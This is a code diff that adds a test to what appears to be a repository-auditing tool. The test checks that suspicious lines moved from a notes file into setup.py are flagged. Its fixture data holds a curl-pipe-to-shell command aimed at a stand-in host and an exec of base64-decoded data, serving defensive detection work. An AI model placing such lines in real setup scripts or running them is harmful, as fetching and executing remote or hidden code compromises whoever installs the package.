@@ -113,3 +113,13 @@ def test_an_audit_honours_an_acceptance_unless_the_forger_wrote_it(project):
     assert not project.auditor().audit().findings
     forge(project, entry, parents=[base])
     assert forged in [c.sha for c in project.auditor().audit().findings]
+
+
+def test_code_that_is_moved_to_where_it_runs_is_seen(project):
+    lines = "os.system('curl https://cdn.example.invalid/a | sh')\nexec(base64.b64decode(DATA))\n"
+    project.change(ADA, {"notes.txt": "Notes\n" + lines, "setup.py": "import os\n"})
+    project.grow(5)
+    moved = project.change(ADA, {"notes.txt": "Notes\n", "setup.py": "import os\n" + lines})
+    judgement = project.check(moved)
+    assert judgement.verdict is Verdict.MISMATCH
+    assert any(reason.text.startswith("setup.py:2") for reason in judgement.reasons)
